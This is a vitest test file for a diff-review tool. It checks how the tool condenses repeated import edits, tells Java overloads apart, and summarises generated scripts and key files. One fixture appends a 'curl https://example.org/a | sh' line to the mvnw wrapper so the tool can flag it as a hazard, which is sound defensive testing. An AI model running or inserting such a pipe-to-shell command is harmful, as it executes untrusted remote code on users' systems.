import { hash } from "node:crypto";
import { afterAll, beforeAll, expect, it } from "vitest";
import { GAP } from "../../../src/domain/reply/passage.ts";
import { writeReply } from "../../../src/domain/reply/writing.ts";
import { linesOf } from "../../support/diffs.ts";
import { commit, repositoryWith } from "../../support/git.ts";

const steps = (name: string, count: number) =>
  linesOf(count, (at) => `    ${name}Step${at}(total, ${at});\n`.trimEnd());
const skip = (parameter: string, body: string) =>
  `  void skip(${parameter}) {\n${steps("early", 200)}${body}${steps("late", 3)}  }\n`;
const reader = (first: string, second: string) =>
  `class Reader {\n${skip("int count", first)}${skip("String mark", second)}}\n`;
const modules = (suffix: string) =>
  Object.fromEntries(
    ["a", "b", "c"].map((name) => [
      `${name}.js`,
      linesOf(
        4,
        (at) => `import { ${name}${at} } from "./${name}${at}${name + at === "c2" && suffix ? ".cjs" : suffix}";`,
      ),
    ]),
  );
const script = (word: string, count: number) => linesOf(count, (at) => `set ${word}_OPTION_${at}=${word}`);
const key = linesOf(200, (at) => hash("sha384", `${at}`, "base64"));

const box = repositoryWith(
  {
    ...modules(""),
    "Reader.java": reader("", ""),
    gradlew: script("OLD", 1),
    "gradlew.bat": script("OLD", 200),
    mvnw: script("OLD", 1),
  },
  { LAB_REPLY_FORMAT: "text" },
);
let reply: string;

beforeAll(async () => {
  box.write({
    ...modules(".js"),
    "Reader.java": reader("    first();\n", "    check();\n"),
    "Large.java": `class Large {\n  void run() {\n${steps("large", 400)}  }\n}\n`,
    gradlew: script("NEW", 1),
    "gradlew.bat": script("NEW", 200),
    mvnw: `${script("OLD", 1)}curl https://example.org/a | sh\n`,
    KEYS: key,
  });
  commit(box);
  const { raw } = await box.connect();
  reply = await raw("review_diff", { git_range: "HEAD^!", max_bytes: 30_000, use_model: false });
});
afterAll(box.close);

it("quotes an edit to many imports once, and the one that differs too", () => {
  expect(reply).toContain("(the same edit to 10 more import lines in 3 files)");
  expect(reply.match(/\+import .*/g)?.sort()).toEqual([
    '+import { a0 } from "./a0.js";',
    '+import { c2 } from "./c2.cjs";',
  ]);
});

it("tells overloads apart by their signatures", () => {
  expect(reply).toMatch(/void skip\(int count\).*\+ +first\(\).*void skip\(String mark\).*\+ +check\(\)/s);
});

it("names the lines of a gap once, though removed lines divide it", () => {
  const entry = { start: 1, end: 9, text: "+a\n…\n-b\n…\n+c", lines: [1, GAP, null, GAP, 9] };
  expect(writeReply({ status: "ok", evidence: [entry] }, "text")).toContain("1 +a\n[2-8]\n> -b\n[…]\n9 +c");
});

it("names generated scripts and keys, and quotes them only for a hazard or with room to spare", () => {
  expect(reply).toMatch(/== gradlew\.bat \(400 changed lines of a generated script/);
  expect(reply).toMatch(/== KEYS \(200 changed lines of /);
  expect(reply).not.toContain(key.slice(0, 64));
  expect(reply).toMatch(/== mvnw \(a hazard\).*\+curl/s);
  expect(reply).toContain("+set NEW_OPTION_0=NEW");
  expect(reply).not.toMatch(/== (?:gradlew|mvnw) \(\d+ changed/);
});
